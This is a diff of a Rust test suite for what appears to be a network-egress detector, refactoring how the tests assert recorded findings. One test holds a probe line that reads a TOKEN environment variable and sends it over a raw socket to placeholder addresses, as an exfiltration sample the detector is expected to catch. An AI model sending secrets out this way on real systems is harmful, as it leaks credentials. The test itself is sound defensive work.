@@ -2,15 +2,9 @@
 
 use super::{Caller, all_pass, apply_without, gives, probe, project};
 use crate::support::{
-    Ran, have_program, in_own_network,
+    have_program, in_own_network,
     server::{LOOPBACK, Server},
 };
-
-#[track_caller]
-fn assert_finding(ran: &Ran, id: &str, status: &str, evidence: &str) {
-    let finding = ran.finding("s", id);
-    assert!(finding["status"] == status && finding["evidence"].as_str().unwrap().contains(evidence), "{finding:#}");
-}
 
 #[test]
 fn every_attempt_is_recorded_in_the_conversation_that_made_it() {
@@ -41,8 +35,8 @@ fn every_attempt_is_recorded_in_the_conversation_that_made_it() {
         for caller in Caller::all() {
             let ran = caller.apply(&project("", "", &probes)).exits(1);
             for (n, (_, destination)) in attempts.iter().enumerate() {
-                assert_finding(&ran, &format!("try-{n}"), "fail", destination);
-                assert_finding(&ran, &format!("after-{n}"), "pass", "");
+                ran.found("s", &format!("try-{n}"), "fail", destination);
+                ran.found("s", &format!("after-{n}"), "pass", "");
             }
         }
     });
@@ -54,7 +48,7 @@ fn what_a_raw_connection_carries_is_read() {
         let hosts = ["192.0.2.7", "2001:db8::7"];
         let code = |host| format!("socket.create_connection(('{host}', 8080)).sendall(os.environb[b'TOKEN'])");
         let ran = project("", r#"canary "TOKEN""#, &hosts.map(|host| probe(host, &code(host), "no-leak"))).apply(&[]);
-        hosts.iter().for_each(|host| assert_finding(&ran, host, "fail", "TOKEN"));
+        hosts.iter().for_each(|host| _ = ran.found("s", host, "fail", "TOKEN"));
     });
 }
 
@@ -93,7 +87,7 @@ fn a_flood_of_packets_is_never_a_pass_and_is_over_by_the_next_conversation() {
         let ran = project("", r#"canary "TOKEN""#, &probes).apply(&[]);
         // Whether the kernel's queue or the witness's log fills first depends on the machine's load.
         assert_eq!(ran.finding("s", "flood")["passed"], false);
-        assert_finding(&ran, "next", "pass", "");
+        ran.found("s", "next", "pass", "");
     });
 }
 
@@ -103,7 +97,7 @@ fn without_a_tap_traffic_is_still_blocked_but_no_egress_is_undetermined() {
     in_own_network(|| {
         let probes = [gives("blocked", "dial('192.0.2.7', 80)", "ENETUNREACH"), probe("unseen", "1", "no-egress")];
         let ran = apply_without(&project("", "", &probes), "tap");
-        assert_finding(&ran, "blocked", "pass", "");
-        assert_finding(&ran, "unseen", "undetermined", "cannot be recorded here");
+        ran.found("s", "blocked", "pass", "");
+        ran.found("s", "unseen", "undetermined", "cannot be recorded here");
     });
 }
